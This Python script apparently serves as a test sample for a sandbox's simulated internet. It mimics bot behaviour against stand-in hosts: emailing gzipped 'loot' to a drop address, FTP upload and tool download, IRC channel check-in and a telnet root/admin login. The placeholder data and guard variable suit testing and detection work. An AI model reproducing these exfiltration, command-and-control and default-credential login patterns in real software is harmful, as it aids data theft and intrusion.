#!/usr/bin/env python3
"""Speaks each protocol of the simulated internet, mostly on the wrong port, and prints what it is told."""
import email.message
import ftplib
import gzip
import io
import os
import smtplib
import socket
import ssl
import sys
import urllib.request

if os.environ.get("SAMPLE_IN_TEST_GUEST") != "1":
    sys.exit(99)


def read_until(connection: socket.socket, end: bytes) -> bytes:
    text = b""
    while end not in text:
        part = connection.recv(4096)
        assert part, text
        text += part
    return text


print(urllib.request.urlopen("https://python.test:8444/report", b"id=7").status)
print(urllib.request.urlopen("http://192.0.2.5:25/myip").read().decode().strip())

message = email.message.EmailMessage()
message["Subject"], message["From"], message["To"] = "loot", "bot@victim.test", "boss@drop.test"
message.set_content("see inside")
message.add_attachment(gzip.compress(b"secrets", mtime=0), "application", "gzip", filename="loot.gz")
with smtplib.SMTP("mail.test", 4025, local_hostname="victim.test") as mail:
    mail.starttls(context=ssl.create_default_context())
    mail.login("bot", "hunter2")
    mail.send_message(message)

with ftplib.FTP("files.test", "thief", "letmein") as ftp:
    ftp.storbinary("STOR up.bin", io.BytesIO(b"uploaded"))
    ftp.retrbinary("RETR tool.sh", lambda part: print(part.decode().splitlines()[0]))

with socket.create_connection(("chat.test", 80)) as irc:
    irc.sendall(b"NICK bot7\r\nUSER bot 0 * :bot\r\n")
    read_until(irc, b" 376 ")
    irc.sendall(b"JOIN #herd key\r\nPRIVMSG #herd :ready\r\nQUIT\r\n")
    read_until(irc, b"ERROR")

with socket.create_connection(("198.51.100.23", 23)) as telnet:
    for prompt, answer in (b"ogin: ", b"root"), (b"assword: ", b"admin"), (b"# ", b"exit"):
        read_until(telnet, prompt)
        telnet.sendall(answer + b"\r\n")

with socket.create_connection(("192.0.2.53", 53)) as dns:
    query = b"\0\1\1\0\0\1\0\0\0\0\0\0\4chat\4test\0\0\1\0\1"
    dns.sendall(len(query).to_bytes(2, "big") + query)
    print(socket.inet_ntoa(dns.recv(512)[-4:]) == socket.gethostbyname("CHAT.test"))

with socket.create_connection(("203.0.113.9", 31337)) as sink:
    sink.sendall(b"\x01\xfehello")
